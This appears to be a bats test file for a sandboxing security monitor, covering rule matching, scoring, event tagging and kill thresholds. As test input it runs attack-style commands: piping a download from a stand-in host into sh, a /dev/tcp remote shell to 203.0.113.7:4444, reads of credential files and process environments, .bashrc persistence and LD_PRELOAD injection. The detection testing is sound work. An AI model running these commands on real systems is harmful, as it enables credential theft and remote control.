#!/usr/bin/env bats
# Rules that the user writes, the events that they see, and how the score adds up.

load verdict_helpers

# is_rejected PATTERN RULE: with its file and its line, and the program does not start.
is_rejected() {
    given_file bad.json $'{"security": {"rules": [\n'"$(reads good 1)"$',\n'"$2]}}"
    expect_refusal 125 "bad.json:3: .*($1)" under echo started
}

@test "the example of the manual matches, unless the program is excused" {
    put ~/payroll/2024/may.csv figures
    cp /bin/cat ledger
    given_rules '{"name": "payroll-read", "severity": "high", "attack": "T1005",
        "summary": "It read the payroll", "when": {"event": "read", "target": "~/payroll/*"},
        "unless": {"program": "ledger"}}'
    judge './ledger ~/payroll/2024/may.csv'
    assert_findings
    judge 'cat ~/payroll/2024/may.csv; true'
    assert_verdict suspicious
    assert_finding payroll-read '[.severity, .points, .attack, .matches, .package]' \
        '["high", 40, "T1005", 1, null]'
    assert_report '.findings[0].pid == .processes[1].pid'
    assert_finding payroll-read '[(.evidence[0] | contains("may.csv")), (.chain | length)]' \
        '[true, 2]'
    assert_report 'any(.steps[]; .rule == "payroll-read")'
    assert_said 'It read the payroll.*may\.csv'
}

@test "each severity has its points, the gravest comes first, and the score stops at 100" {
    for severity in info low medium high critical; do
        rules+=("$(rule $severity 'event: "exec"' "severity: \"$severity\"")")
    done
    given_rules "${rules[@]}"
    judge true
    assert_report '[.score, (.findings | map(.points))]' '[100, [70, 40, 25, 10, 5]]'
}

@test "a rule counts once, and keeps twenty pieces of evidence" {
    put_many data 30
    given_rules "$(rule many 'event: "read", target: "*/data/file*"' 'points: 7')"
    judge 'cat data/*'
    assert_report .score 7
    assert_finding many '[.matches, (.evidence | length)]' '[30, 20]'
}

@test "all that a condition names must hold, and any of a list" {
    put_files one 'a?[b]'
    given_rules \
        "$(rule both 'event: "read", target: "*/one", program: "cat"')" \
        "$(rule half 'event: "read", target: "*/one", program: "head"')" \
        "$(rule listed 'event: ["delete", "read"], target: ["*/none", "*/one"]')" \
        "$(rule either '' 'when: [{event: "listen"}, {event: "exec", target: "*/cat"}]')" \
        "$(rule command 'event: "exec", command: "cat -u one *"')" \
        "$(rule ancestor 'event: "read", target: "*/one", ancestor: "timeout"')" \
        "$(rule stranger 'event: "read", ancestor: "make"')" \
        "$(rule literal 'event: "read", target: "*/a?[b]"')" \
        "$(rule no-glob 'event: "read", target: ["*/on?", "*/on[e]", "one", "*/on"]')" \
        "$(rule tag 'event: "read", target: "*/missing", tags: "failed"')" \
        "$(rule tags 'event: "read", target: "*/missing", tags: ["failed", "secret"]')"
    judge 'timeout 30 /bin/cat -u one a* missing || true'
    assert_findings both listed either command ancestor literal tag
}

@test "a program that an interpreter runs goes by its own name" {
    put tool.py 'open("tool.py")'
    given_rules "$(rule named 'event: "read", target: "*/tool.py", program: "tool"')"
    judge 'python3 -Sm tool'
    assert_findings named
}

@test "count takes different targets, and after takes an earlier match" {
    put_files a b c
    given_rules "$(reads a 1)" "$(rule three 'event: "read", target: "*/project/*"' 'count: 3')" \
        "$(rule chain 'event: "read", target: "*/project/b"' 'after: ["three", "a"]')"
    judge 'cat b b b a a'
    assert_findings a
    judge 'cat a b c'
    assert_findings a chain three
}

@test "a built-in rule can be ignored or replaced, and the rules of two files add up" {
    script='echo true >>~/.bashrc; cat a b'
    put_files a b
    judge "$script"
    assert_alarm
    names=$(jq -c '.findings | map(.rule)' "$REPORT")
    given security.ignore_rules "$names"
    judge "$script"
    assert_findings
    name=$(jq -r '.[0]' <<<"$names")
    given_rules "$(rule "$name" 'event: "read", target: "*/project/a"')" "$(reads b 1)"
    judge --config "$(policy "$(setting security.rules "[$(reads b 2), $(reads a 3)]")")" "$script"
    assert_report '.findings | map([.rule, .points])' "[[\"$name\", 5], [\"a\", 3], [\"b\", 2]]"
}

@test "a bad rule is an error that names its line" {
    when='event: "read"'
    is_rejected name "$(rule 'two words' "$when")"
    is_rejected 'grave|severity' "$(rule a "$when" 'severity: "grave"')"
    is_rejected points "$(rule a "$when" 'points: 101')"
    is_rejected count "$(rule a "$when" 'count: 1001')"
    is_rejected colour "$(rule a "$when" 'colour: "red"')"
    is_rejected event "$(rule a 'target: "*"')"
    is_rejected raed "$(rule a 'event: "raed"')"
    is_rejected shiny "$(rule a "$when"', tags: "shiny"')"
    is_rejected target "$(rule a "$when"', target: 7')"
    is_rejected summary '{"name": "a", "severity": "low", "when": {"event": "read"}}'
    expect 1 shadow validate-config "$POLICY"
}

@test "a name that no rule has, or thresholds out of order, are errors" {
    given_rules "$(rule a 'event: "read"' 'after: ["nonesuch"]')"
    expect_refusal 125 nonesuch under echo started
    given security.ignore_rules '["nonesuch"]'
    expect_refusal 125 nonesuch under echo started
    given security.thresholds '{"notable": 50, "suspicious": 20}'
    expect_refusal 125 thresholds under echo started
}

@test "a reload applies new rules from then on" {
    put_files early late
    given_file live.json '{}'
    start_shell
    inside 0 'cat early'
    reload security.rules "[$(reads early 1), $(reads late 2)]"
    inside 0 'cat late'
    finish 0
    assert_findings late
}

@test "kill_at_score ends a run when its score gets there, and not before" {
    put_files a b
    given security.rules "[$(reads a 20), $(reads b 10)]" security.kill_at_score 30
    expect 0 under cat a
    expect 159 under sh -c 'cat a b; exec sleep infinity'
    assert_report '[.exit_code, .score]' '[159, 30]'
    assert_said kill_at_score
}

@test "the events of files have their tags" {
    put_files old doomed moved
    judge 'cat ~/.pypirc; cat ~/.vault-token /proc/$$/environ || true; git credential-store get
        : >old; rm doomed; mv moved there; cp /bin/true tool; chmod u+s tool; ./tool
        echo true >>~/.bashrc'
    assert_event 'event: "read", target: home(".pypirc"), detail: "PyPI token"' decoy
    assert_event 'event: "read", target: home(".vault-token")' failed absent
    refute_event 'event: "read", program: "cat"' own
    assert_event 'event: "write", target: here("old")' truncate
    assert_event 'event: "write", target: here("there")'
    assert_event 'event: "delete", target: here("moved")'
    assert_event 'event: "delete", target: here("doomed"), program: "rm"'
    assert_event 'event: "exec", target: here("tool")' new
    assert_event 'event: "change", target: here("tool")' created setuid in-project
    assert_event 'event: "change", target: here("old")' modified
    assert_event 'event: "change", target: here("doomed"), program: "rm"' deleted new
    assert_event 'event: "change", target: home(".bashrc"), detail: "shell start-up file"'
}

@test "a deleted file is converted if it lives on in a known format" {
    put_files packed.txt page.txt scrambled.txt lost.txt photo.png
    echo text | gzip >unpacked.gz
    judge 'gzip packed.txt lost.txt; gunzip unpacked.gz; rm lost.txt.gz
        rev page.txt >page.md; rev photo.png >photo.jpg; rev scrambled.txt >scrambled.txt.x7
        rm page.txt photo.png scrambled.txt'
    assert_audit 'map(select(any(.tags[]?; . == "converted")).target | sub(".*/"; ""))' \
        '["packed.txt", "page.txt", "photo.png", "unpacked.gz"]'
}

@test "a deleted file is converted if it lives on in a copy, or in an archive that is left" {
    put_files copied.txt joined.txt packed.txt lost.txt
    judge 'mkdir new; cp copied.txt new; cat joined.txt >all; tar czf kept.tgz packed.txt; rm *.txt'
    assert_audit 'map(select(any(.tags[]?; . == "converted")).target | sub(".*/"; ""))' \
        '["copied.txt", "joined.txt", "packed.txt"]'
    judge 'tar cf gone.tar packed.txt; rm packed.txt gone.tar'
    refute_event 'event: "change"' converted
}

@test "rules see how a file is written over, and what is removed while it runs" {
    put_files longer emptied shredded
    judge 'echo more >>longer; : >emptied; python3 -ISc "import os
open(\"shredded\", \"r+\"); os.remove(\"shredded\")"
        echo "rm \$0; true" >.brief; sh .brief; cp /bin/true ended; ./ended; rm ended'
    assert_event 'event: "write", target: here("longer")' append
    assert_event 'event: "change", target: here("emptied")' modified empty
    assert_event 'event: "delete", target: here("shredded")' overwritten
    assert_event 'event: "exec", target: here(".brief")' new hidden in-project
    assert_event 'event: "delete", target: here(".brief")' running
    refute_event 'event: "delete", target: here("ended")' running
}

@test "a new library is seen being preloaded, and not being searched for" {
    judge 'cp "$(ldd /bin/bash | grep -o "/.*libtinfo[^ ]*")" new.so
        LD_LIBRARY_PATH=$PWD /bin/true; LD_PRELOAD=$PWD/new.so ls'
    assert_audit 'map(select(.event == "preload") | [.program, .target, .tags])' \
        '[["ls", here("new.so"), ["system"]]]'
}

@test "the events of the network have their tags" {
    needs_sinkhole
    judge 'curl -sS http://203.0.113.7/page; curl -sS http://stage.example | sh
        python3 -ISc "import socket; socket.create_server((\"127.0.0.1\", 8000))"
        sh -c true <>/dev/tcp/203.0.113.7/4444 >&0'
    assert_event 'event: "connect", target: "203.0.113.7:80", detail: "GET /page HTTP/1.1"' \
        sinkholed by-address
    assert_event 'event: "connect", program: "curl"' lookup
    assert_event 'event: "download-run", target: "its input", detail: "curl"'
    assert_event 'event: "listen", target: "127.0.0.1:8000"' local
    assert_event 'event: "exec", program: "sh"' on-network connected
    assert_event 'event: "remote-shell"'
}

@test "rules see calls, denials, other processes and removed programs" {
    given security.blocked_syscalls '["mkdir"]' security.rules "[
        $(rule call 'event: "syscall", target: "ptrace", tags: "failed"'),
        $(rule denial 'event: "denial", target: "mkdir*", detail: "security.blocked_syscalls"'),
        $(rule peek 'event: "read", tags: "other-process", program: "cat"'),
        $(rule gone 'event: "exec", tags: "deleted"')]"
    judge 'attempt ptrace; mkdir new || true; cat /proc/$$/environ
        cp /bin/true tool; exec 5<tool; rm tool; /proc/self/fd/5'
    assert_report '["call", "denial", "peek", "gone"] - [.findings[].rule]' '[]'
}
